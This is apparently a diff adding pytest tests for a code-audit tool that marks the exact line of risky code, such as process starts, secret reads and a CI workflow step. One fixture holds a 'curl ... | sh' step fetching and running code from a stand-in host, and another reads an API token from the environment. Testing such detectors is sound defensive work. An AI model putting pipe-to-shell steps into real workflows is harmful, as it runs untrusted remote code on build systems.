@@ -1,0 +1,40 @@
+"""A finding points at the line that it is about."""
+
+import re
+
+import pytest
+
+from stylo_audit.content.added import Added
+from stylo_audit.content.mark import Act
+from stylo_audit.content.places import line_of
+from stylo_audit.report import render
+from tests.content.tools import file, marks_of
+from tests.report.samples import report
+from tests.support import BEN
+
+
+@pytest.mark.parametrize(
+    ("act", "code", "line"),
+    [
+        (Act.STARTS_PROCESS, '"""\nos.system(a)\n"""\n# os.system(a)\nos.system(a)', 5),
+        (Act.STARTS_PROCESS, "import subprocess\n\nsubprocess.run(a)", 3),
+        (Act.STARTS_PROCESS, "from os import (\n    path,\n    system,\n)", 3),
+        (Act.READS_SECRET, 'a = os.getenv("HOME")\nb = os.environ["API_TOKEN"]', 2),
+    ],
+)
+def test_an_ability_that_was_told_by_words_gets_its_line(act, code, line):
+    changed = file("a.py", code)
+    mark = next(mark for mark in marks_of(changed) if mark.act is act)
+    assert line_of(mark, Added(changed, mark.role)) == line
+
+
+def test_only_the_risky_line_of_a_workflow_is_marked(project):
+    steps = "uses: made-up/setup@v1", "run: make", "run: curl https://a.example.invalid/x | sh"
+    text = "jobs:\n  a:\n    steps:\n" + "".join(f"      - {step}\n" for step in steps)
+    found = project.check(project.change(BEN, {".github/workflows/a.yml": text}))
+    assert found.hunk.line < 6  # what is followed up is still the whole stretch
+    shown = render(report(found), "text")
+    assert ".github/workflows/a.yml:6\n" in shown
+    assert re.findall(r"(?m)^ +(\d+) > ", shown) == ["6"]
+    assert re.findall(r"(?m)^! +- (.*)", render(report(found), "markdown")) == [steps[-1]]
+    assert re.findall(r'data-line="(\d+)" class="focus"', render(report(found), "html")) == ["6"]
